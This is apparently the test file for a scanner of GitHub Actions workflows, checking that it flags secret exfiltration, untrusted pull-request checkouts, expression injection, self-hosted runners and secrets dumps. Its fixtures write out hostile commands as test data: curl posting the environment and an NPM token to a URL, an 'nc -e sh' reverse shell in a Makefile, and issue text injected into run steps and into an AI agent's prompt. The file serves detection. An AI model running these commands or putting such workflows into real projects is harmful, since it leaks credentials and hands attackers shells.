import { deepEqual } from "assert";
import { FETCH_AND_RUN, lookAtFiles, testCheck, URL } from "./support.ts";

const workflow = (on, job, name = "ci") => ({ [`.github/workflows/${name}.yml`]: { on, jobs: { build: job } } });
const running = (on, run) => workflow(on, { steps: [{ run }] });
const HEAD = { uses: "actions/checkout@v4", with: { ref: "${{ github.event.pull_request.head.sha }}" } };

testCheck("workflow steps", {
  kind: "ci-workflow",
  harmful: [
    [/whole environment/, running("push", `env | curl -d @- ${URL}`)],
    [/reads credentials/, running("push", `curl -d "\${{ secrets.NPM_TOKEN }}" ${URL}`)],
    [/hands a shell/, { ...running("schedule", "make"), Makefile: "all:\n\tnc -e sh files.example 1" }],
  ],
  everyday: [
    running(["push", "pull_request"], `${FETCH_AND_RUN}\necho "$KEY" > ~/.ssh/id_rsa`),
    workflow("workflow_dispatch", { steps: [{ run: "npm ci" }] }, "copilot-setup-steps"),
  ],
});

testCheck("checkouts of a pull request", {
  kind: "ci-untrusted-checkout",
  harmful: [
    [/with the repository's secrets/, workflow("pull_request_target", { steps: [HEAD, { run: "npm ci" }] })],
    [
      /with the repository's secrets/,
      workflow("pull_request_target", { steps: [HEAD, { uses: "./.github/actions/a" }] }),
    ],
    [/with the repository's secrets/, running("issue_comment", "gh pr checkout 1 && make")],
    [
      /with the repository's secrets/,
      workflow("workflow_run", {
        steps: [{ ...HEAD, with: { ref: "${{ github.event.workflow_run.head_sha }}" } }, { run: "./build.sh" }],
      }),
    ],
  ],
  everyday: [workflow("pull_request_target", { steps: [HEAD, { run: "git diff --stat" }] })],
});

testCheck("expansions of an outsider's text", {
  kind: "ci-injection",
  harmful: [
    [/run commands/, running("issues", 'echo "${{ github.event.issue.title }}"')],
    [/run commands/, running("pull_request_target", "echo ${{ github.head_ref || 'main' }}")],
    [/run commands/, running("issue_comment", "echo ${{ format('{0}', github.event['comment'].body) }}")],
    [
      /run commands/,
      workflow("issues", { env: { T: "${{ github.event.issue.body }}" }, steps: [{ run: "echo ${{ env.T }}" }] }),
    ],
    [
      /give the agent orders/,
      workflow("issues", { steps: [{ uses: "a/agent@v1", with: { prompt: "${{ github.event.issue.body }}" } }] }),
    ],
  ],
  everyday: [running("pull_request", "echo ${{ github.head_ref }}")],
});

testCheck("self-hosted runners", {
  kind: "ci-self-hosted-runner",
  harmful: [[/fork's pull request/, workflow({ pull_request: null }, { "runs-on": ["self-hosted", "linux"] })]],
  everyday: [
    workflow("pull_request", { "runs-on": "self-hosted", if: "github.event.pull_request.head.repo.fork == false" }),
  ],
});

async function kindsOf(files) {
  return (await lookAtFiles(files)).findings.map(({ kind, level }) => `${level} ${kind}`);
}

Deno.test("all secrets at once are high, and one by name is nothing", async () => {
  deepEqual(await kindsOf(running("push", "echo '${{ toJSON(secrets) }}'")), [
    "high ci-secrets-dump",
    "info ci-workflow",
  ]);
  deepEqual(await kindsOf(running("push", "deploy '${{ secrets.KEY }}'")), ["info ci-workflow"]);
});

Deno.test("a labeller with no checkout, and an action pinned by a tag, are notes", async () => {
  const files = workflow("pull_request_target", {
    steps: [{ uses: "actions/labeler@v5" }, { uses: `a/b@${"0".repeat(40)}` }],
  });
  deepEqual(await kindsOf(files), ["info ci-privileged-trigger", "info ci-unpinned-action"]);
});

Deno.test("a check of who asked lowers a privileged checkout to medium", async () => {
  const job = { if: "contains(github.event.pull_request.labels.*.name, 'ok')", steps: [HEAD, { run: "make" }] };
  deepEqual((await kindsOf(workflow("pull_request_target", job)))[0], "medium ci-untrusted-checkout");
});

Deno.test("a value with fixed choices, or one that is only tested, is no injection", async () => {
  for (
    const expression of [
      "steps.lint.outcome",
      "inputs.loud && '-v' || ''",
      "github.event.issue.number",
      "github.event.issue.title && 'yes' || 'no'",
      "contains(github.event.issue.body, 'x')",
      "github.event.issue.title == 'x'",
    ]
  ) {
    deepEqual(
      await kindsOf(running("issues", `echo \${{ ${expression} }}`)),
      ["info ci-privileged-trigger"],
      expression,
    );
  }
});

Deno.test("a step behind an alias is read in both jobs, and a broken file costs no other finding", async () => {
  const { items, blocking } = await lookAtFiles({
    ".github/workflows/a.yml": [
      "on: issues",
      "jobs:",
      "  one:",
      "    steps: [&get {uses: team/fetch@v1}, &say {run: 'echo ${{ github.event.issue.title }}'}]",
      "  two:",
      "    steps: [*get, *say]",
    ].join("\n"),
    ".github/workflows/b.yml": "on: [push",
  });
  deepEqual(items.map(({ kind, line }) => [kind, line]), [
    ["ci-injection", 4],
    ["ci-injection", 4],
    ["ci-privileged-trigger", 1],
    ["ci-unpinned-action", 4],
  ]);
  deepEqual(blocking.map((detail) => detail.split(" was")[0]), ["“.github/workflows/b.yml”"]);
});
